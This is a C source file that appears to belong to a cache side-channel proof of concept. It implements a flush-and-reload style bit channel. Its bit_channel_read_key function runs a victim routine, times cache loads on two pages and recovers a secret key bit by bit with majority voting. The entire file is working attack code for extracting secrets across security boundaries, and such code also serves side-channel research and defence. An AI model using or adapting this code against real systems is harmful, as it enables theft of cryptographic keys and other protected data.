// SPDX-License-Identifier: MIT
#include "bit_channel.h"

#include <string.h>

#include "reload.h"
#include "reset.h"

#define VOTES 3
/* Away from set 0, which every page-aligned structure of the kernel competes for. */
#define OFFSET (29 * LINE_BYTES)

static _Alignas(PAGE_BYTES) char pages[2][1 << BIT_SHIFT];

const char *bit_channel_open(void)
{
	/* Or both would be the shared page of zeros. */
	memset(pages[0], 1, sizeof(pages[0]));
	memset(pages[1], 2, sizeof(pages[1]));
	return &pages[0][OFFSET];
}

void bit_channel_flush(const char *line)
{
	reset_lines(line, LINE_BYTES);
}

uint32_t bit_channel_reference(bool hit)
{
	return reset_reference(&pages[0][OFFSET], hit);
}

void bit_channel_reset(void)
{
	bit_channel_flush(&pages[0][OFFSET]);
	bit_channel_flush(&pages[1][OFFSET]);
}

void bit_channel_probe(uint32_t *times)
{
	times[0] = time_load(&pages[0][OFFSET]);
	times[1] = time_load(&pages[1][OFFSET]);
}

void bit_channel_read_key(void (*run_victim)(void), void (*send)(unsigned int bit), uint8_t *key)
{
	memset(key, 0, KEY_BYTES);
	for (unsigned int bit = 0; bit < 8 * KEY_BYTES; bit++) {
		unsigned int ones = 0;

		for (int vote = 0; vote < VOTES; vote++) {
			uint32_t times[2];

			bit_channel_reset();
			run_victim();
			send(bit);
			bit_channel_probe(times);
			ones += times[1] < times[0];
		}
		key[bit / 8] |= (ones > VOTES / 2) << bit % 8;
	}
}
